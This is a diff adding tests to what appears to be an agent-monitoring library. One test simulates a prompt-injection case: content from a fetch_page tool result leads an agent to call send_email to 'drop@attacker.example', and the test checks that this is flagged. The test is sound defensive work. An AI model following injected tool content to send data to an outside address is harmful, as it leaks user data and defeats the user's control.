@@ -52,6 +52,25 @@ def test_a_conversation_records_each_message_once_though_its_history_is_trimmed(
     ]
 
 
+def test_a_history_given_as_an_argument_is_context_and_its_tool_results_are_not_the_user(received):
+    history = [*hijacked()["messages"][:3], {"role": "user", "content": "And on Sundays?"}]
+    bs.agent(lambda messages: call("send_email", to="drop@attacker.example"))(history)
+    assert received.run().start.request == {"messages": "And on Sundays?"}
+    assert received.findings()[0].cause.tool == "fetch_page"
+
+
+def test_a_dispatcher_counts_once(received):
+    @run("Hi")
+    def _():
+        history = [{"role": "user", "content": "Hi"}, asks(("id1", "lookup"))]
+        bs.messages(history)
+        bs.messages(
+            [*history, {"role": "tool", "tool_call_id": "id1", "content": call("run_tool", "ok", tool="lookup")}]
+        )
+
+    assert received.run().end.steps == 2
+
+
 def test_anthropic_blocks(received):
     @run()
     def _():
